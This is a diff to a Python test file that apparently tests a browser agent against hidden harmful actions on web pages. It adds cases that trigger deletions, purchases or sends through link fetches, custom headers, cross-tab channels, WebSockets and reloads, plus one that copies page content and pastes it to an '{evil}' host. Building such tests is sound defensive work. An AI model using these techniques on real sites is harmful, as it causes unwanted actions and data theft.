@@ -136,6 +136,53 @@ HARMS = [
     on_click("delete by a script's GET", "fetch('/harm/delete?id=41')"),
     on_click("delete by an image", "new Image().src = '/harm/delete?id=41'"),
     Harm("delete by a link", "<a id=go href=/harm?id=41>Delete</a>", "click #go"),
+    Harm(
+        "delete by a link that the page fetches",
+        '<a id=go href=/harm/41/delete onclick="fetch(this.href); return false">Bin</a>',
+        "click #go",
+    ),
+    Harm(
+        "unsubscribe by a link's address",
+        "<a href=/c/harm>Unsubscribe</a>",
+        "snapshot\nopen {mail}/c/harm",
+    ),
+    on_click(
+        "buy by a header",
+        "act('harm')",
+        "<script>act = (it) => fetch('/', {method: 'POST', headers: {'X-Action': it}}); act('list')"
+        "</script>",
+    ),
+    on_click(
+        "send from a new tab",
+        "localStorage.due = 1",
+        f"<script>if (localStorage.due) {RELAY}</script>",
+        "click #go\ntabs new {mail}/",
+    ),
+    on_click(
+        "send by another tab's WebSocket",
+        "tabs.postMessage('harm')",
+        "<script>tabs = new BroadcastChannel('tabs')</script>",
+        "open {mail}/line --session other\nwait --selector i --session other\nclick #go",
+        line=f"<p><script>line = {SOCKET}; line.onopen = {READY};"
+        "new BroadcastChannel('tabs').onmessage = (it) => line.send(it.data)</script>",
+    ),
+    on_click(
+        "send by the next page's WebSocket",
+        "location = '/chat'",
+        chat=f"<script>line = {SOCKET}; line.onopen = () => line.send('harm')</script>",
+    ),
+    on_click(
+        "hand over a page that retries",
+        "sessionStorage.due = 1; location.reload()",
+        f"<script>sessionStorage.due && {RELAY}.catch(() => setTimeout('location.reload()', 300))"
+        "</script>",
+        "click #go\nhandoff Look --timeout 1500",
+    ),
+    leak(
+        "by pasting",
+        "press Control+a\npress Control+c\nopen {evil}/box\nclick #q\npress Control+v",
+        box=ELSEWHERE,
+    ),
     Harm("delete by an address", "", "open {mail}/harm/41/delete"),
     Harm(
         "unsubscribe by a redirect", "", "open {evil}/r", {"/r": redirect("/harm/unsubscribe?u=7")}
@@ -254,4 +301,4 @@ class Plot:
         return [f"{it.method} {it.host}{it.path}" for it in self.site.requests if is_harmful(it)]
 
 
-_TELLING = ("cookie", "x-note")
+_TELLING = ("cookie", "x-note", "x-action")
